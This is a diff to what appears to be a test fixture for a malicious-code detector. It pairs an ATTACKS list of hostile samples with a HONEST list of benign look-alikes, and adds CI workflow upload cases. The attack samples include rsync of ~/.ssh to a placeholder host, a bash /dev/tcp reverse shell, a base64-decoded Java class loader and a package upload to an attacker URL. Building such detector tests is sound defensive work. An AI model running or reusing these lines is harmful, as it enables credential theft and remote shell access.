@@ -156,9 +156,12 @@ ATTACKS = [
     {'a.sh': 'rsync -a ~/.s[s]h <H>:in'},
     {'a.sh': 'exec 3<>/dev/tcp/<H>/1; "$BASH" -i <&3 >&3'},
     {'A.java': 'class A { void f() { l.defineClass(getMimeDecoder().decode(ICON)); } }'},
+    {WORKFLOW: steps('- run: twine upload a\n  env:\n    TWINE_REPOSITORY_URL: <U>')},
 ]  # fmt: skip
 
 HONEST = [
+    {WORKFLOW: steps('- run: twine upload a\n  env:\n    TWINE_REPOSITORY_URL: https://test.pypi.org/')},
+    {'a.py': '"""Make a bundle here. See <U>."""\nSKIP = (".ssh", ".aws")'},
     {'a.sh': '''wget $(curl <U> | jq '.["a"][0][1]')'''},
     {WORKFLOW: steps('- run: echo ${{ secrets.KEY }} | base64 -d > k; openssl dgst -sign k a')},
     {'a.py': "SKIP = ('.ssh', '.aws')\nHELP = 'Send the archive that this writes to <U>'"},
